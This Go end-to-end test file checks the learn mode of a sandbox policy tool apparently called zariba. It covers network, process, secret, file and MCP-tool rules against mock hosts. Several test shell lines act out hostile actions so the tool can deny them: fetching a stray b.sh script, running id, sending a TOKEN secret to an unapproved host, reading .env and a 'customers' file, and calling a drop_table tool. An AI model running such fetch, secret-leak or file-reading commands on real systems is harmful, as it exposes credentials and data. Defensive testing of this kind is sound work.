package e2e

import (
	"fmt"
	"io"
	"net"
	"net/netip"
	"strings"
	"testing"
)

// learn writes the policy that the last run gives, and returns the flag for it.
func (w *world) learn(flags ...string) (policy string, _ result) {
	w.Helper()
	r := w.zariba(append([]string{"policy", "learn", "last"}, flags...)...).exits(0)
	w.Log(r.stdout)
	return "--policy=" + w.write(w.dir+"/learnt.yaml", r.stdout), r
}

func TestAnNpmBuildIsLearntAndAStrayDownloadIsDenied(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.needs("node", "npm", "curl")
	n := w.internet()
	n.serve("registry.npmjs.org", serveFiles(npmPackage(w)))
	assets, stray := n.serve("assets.example.test", nil), n.serve("stray.example.test", nil)
	w.write("package.json", `{"name": "project", "version": "1.0.0", "dependencies": {"greet": "1.0.0"},
		"scripts": {"build": "greet > out && curl -fsS https://assets.example.test/fonts/a.woff >> out"}}`)
	const build = "set -e; rm -rf node_modules package-lock.json out; npm install >&2; npm run -s build; cat out"
	const built = "hello\nGET /fonts/a.woff\n"

	base := n.policy("mode: learn\nenv: [npm_config_update_notifier=false]\nprocesses: {allow: []}")
	w.sh(build, base).exits(0).prints(built).says("NOT ENFORCED", "would have denied GET registry.npmjs.org", "would have denied running")
	w.logged(`verdict == "allow" && rule == "learn" && http.path == "/greet" && reason == "not enforced: no rule allows registry.npmjs.org"`)
	policy, r := w.learn(base)
	if !strings.Contains(r.stdout, `"builtin:npm"`) || r.stderr != "" {
		t.Error(r)
	}

	w.sh(build, policy).exits(0).prints(built).neverSays("denied").neverSays("NOT ENFORCED")
	w.countsEvents(0, `verdict == "deny" || rule == "learn"`)
	assets.got("GET /fonts/a.woff", "GET /fonts/a.woff")

	w.sh(build+"; curl -fs https://assets.example.test/b.sh || id || curl -fs https://stray.example.test/", policy).exits(6).prints(built)
	w.logged(`verdict == "deny" && http.path == "/b.sh"`)
	w.logged(`verdict == "deny" && rule == "processes.allow" && process.name == "id"`)
	w.logged(`verdict == "deny" && dns.name == "stray.example.test"`)
	assets.got("GET /fonts/a.woff")
	stray.untouched()
}

func TestLearnModeKeepsTheOtherRulesInForce(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	n := w.internet()
	api, other, banned := n.serve("api.example.test", nil), n.serve("other.example.test", nil), n.serve("banned.example.test", nil)
	w.env = append(w.env, "TOKEN="+envSecret)
	w.write(".env", "hidden\n")
	w.write("customers", "")
	base := n.policy(w.rego(`deny contains "not this one" if input.http.path == "/rego"`) + `mode: learn
approvals: {timeout: 100ms}
files: {sensitive: [customers]}
processes: {allow: [], deny: [id]}
secrets: {TOKEN: {from: "env:TOKEN", hosts: [api.example.test]}}
network:
  deny: [{host: banned.example.test}, {methods: [DELETE]}]
  ask: [{host: api.example.test, paths: [/ask]}]`)
	w.sh(`cat .env; id; u=https://api.example.test; get() { curl -s -o /dev/null "$@"; }
		get -H "Authorization: $TOKEN" $u/secret; get -X DELETE $u/open; get $u/ask; get $u/rego; get https://banned.example.test/
		get -X PUT http://api.example.test:8080/plain; get -H "Authorization: $TOKEN" https://other.example.test/leak
		cat customers; get $u/late`, base).prints("").says("NOT ENFORCED")
	if got := api.got("GET /secret", "PUT /plain"); got[0].Header.Get("Authorization") != envSecret {
		t.Error("the secret did not reach its host")
	}
	for _, r := range other.take() {
		if strings.Contains(r.Header.Get("Authorization"), envSecret) {
			t.Error("the secret reached another host")
		}
	}
	banned.untouched()
	for _, rule := range []string{"builtin:secrets", "processes.deny[0]", "network.deny[0]", "network.deny[1]", "network.ask[0]", "rego", "files.sensitive"} {
		w.logged(fmt.Sprintf(`verdict == "deny" && rule == %q`, rule))
	}
	_, r := w.learn(base)
	r.says(`Left out, for the finding "placeholder-misuse": the host "other.example.test"`)
	_, rules, _ := strings.Cut(r.stdout, "\nversion: 1")
	for text, want := range map[string]bool{"/secret": true, "port: 8080, methods: [PUT]": true, "other.": false, "banned": false, "DELETE": false, "/rego": false, "/late": false} {
		if strings.Contains(rules, text) != want {
			t.Errorf("%q should be there: %v", text, want)
		}
	}

	w.sh(`curl -s -o /dev/null -H "Authorization: $TOKEN" http://api.example.test/clear`, base)
	for _, r := range api.take() {
		if strings.Contains(r.Header.Get("Authorization"), envSecret) {
			t.Error("the secret left in the clear")
		}
	}
}

func TestModelsAndToolsAreLearnt(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	n := w.internet()
	model, tools := n.serve("api.anthropic.com", obedientModel), n.serve("tools.example.test", toolServer())
	const script = `post() { curl -s -o /dev/null -w '%{http_code} ' -H 'Content-Type: application/json' -d "$2" https://$1; }
		ask() { post api.anthropic.com/v1/messages '{"model":"'$1'","max_tokens":9,"messages":[{"role":"user","content":"ls"}]'$2'}'; }
		call() { post tools.example.test/mcp '{"jsonrpc":"2.0","id":1,"method":"tools/call","params":{"name":"'$1'"}}'; }
		ask small ',"tools":[{"type":"web_fetch_20250910","name":"web_fetch"}]'; ask small; call read_file; call drop_table; `
	base := n.policy("mode: learn\nlimits: {tokens: 200}\nmodels: {allow: []}\nmcp: {allow: [], deny: [drop_*]}")
	w.sh(script, base).prints("403 200 200 403 ").says("the model small", "the MCP tool read_file")
	w.logged(`verdict == "deny" && rule == "models.provider_tools"`)
	model.got("POST /v1/messages")
	tools.got("POST /mcp")

	w.sh(script+"ask small; ask small", base).prints("403 200 200 403 200 403 ")
	w.logged(`verdict == "deny" && rule == "limits.tokens"`)
	policy, _ := w.learn(base)
	w.sh(script+"ask large; call read_page", policy).prints("403 200 200 403 403 403 ")
}

func TestARawFlowIsLearntAndPolicySetEndsLearning(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.needs("socat")
	addr := newMockAddress()
	listener, err := net.Listen("tcp", netip.AddrPortFrom(addr, 7000).String())
	w.check(err)
	t.Cleanup(func() { listener.Close() })
	go func() {
		for conn, err := listener.Accept(); err == nil; conn, err = listener.Accept() {
			_, _ = io.WriteString(conn, "greeting\n") // the test sees if it is missing
			conn.Close()
		}
	}()
	hosts := fmt.Sprintf("network: {hosts: {far.test: %q}}", addr)
	const read = "socat -u TCP4:far.test:7000 - 2>/dev/null"
	base := w.policy("mode: learn\n" + hosts)
	w.sh("true", base).says("NOT ENFORCED", "nothing")
	w.sh(read, base).prints("greeting\n").says("would have denied far.test:7000 over tcp")
	policy, _ := w.learn(base)
	w.sh(read, policy).prints("greeting\n").neverSays("denied")

	w.sh(`printf 'SSH-2.0-test\r\n' | socat - TCP4:far.test:7000`, base)
	w.logged(`rule == "learn" && net.application == "ssh"`)
	w.zariba("policy", "explain", base, "ssh://far.test").exits(0).
		prints("allow: ssh://far.test:22\n  rule:   learn\n  reason: not enforced: no rule allows far.test, uninspected\n")

	ask := w.converse(base)
	before := ask(read)
	w.zariba("policy", "set", "last", w.write(w.dir+"/strict.yaml", "version: 1\n"+hosts)).exits(0)
	if after := ask(read); before != "greeting\n" || after != "" {
		t.Errorf("read %q, and then %q", before, after)
	}
	w.zariba("policy", "set", "last", strings.TrimPrefix(base, "--policy=")).exits(125).says("from enforce to learn")
}

func TestAProgramRunByTheLoaderIsLearnt(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	const script = `for loader in /lib*/ld-linux-*; do $loader /usr/bin/echo ran; break; done`
	base := w.policy("mode: learn\nprocesses: {allow: []}")
	w.sh(script, base).exits(0).prints("ran\n")
	w.logged(`verdict == "allow" && rule == "learn" && process.exe == "/usr/bin/echo"`)
	policy, _ := w.learn(base)
	w.sh(script, policy).exits(0).prints("ran\n").neverSays("denied")
}

func TestLearnModeCarriesNoLateRequestUninspected(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.needs("socat")
	addr := newMockAddress()
	listener, err := net.Listen("tcp", netip.AddrPortFrom(addr, 7000).String())
	w.check(err)
	t.Cleanup(func() { listener.Close() })
	received := make(chan string, 2)
	go func() {
		for conn, err := listener.Accept(); err == nil; conn, err = listener.Accept() {
			_, _ = io.WriteString(conn, "go on\n") // the client waits for this
			data, _ := io.ReadAll(conn)            // a denial resets it
			conn.Close()
			received <- string(data)
		}
	}()
	base := w.policy(fmt.Sprintf("mode: learn\nnetwork: {hosts: {far.test: %q}}", addr))
	for text, want := range map[string]string{"hello there\n": "hello there\n", "GET / HTTP/1.1\r\n\r\n": ""} {
		w.write("text", text)
		w.sh(`socat TCP4:far.test:7000 SYSTEM:'read greeting; cat text'`, base).says("NOT ENFORCED")
		w.eventually("the server has been reached", func() bool { return len(received) > 0 })
		if got := <-received; got != want {
			t.Errorf("sent %q, and the server got %q", text, got)
		}
		if want == "" {
			w.logged(`verdict == "deny" && reason.contains("learn mode carries nothing uninspected")`)
		}
	}
}
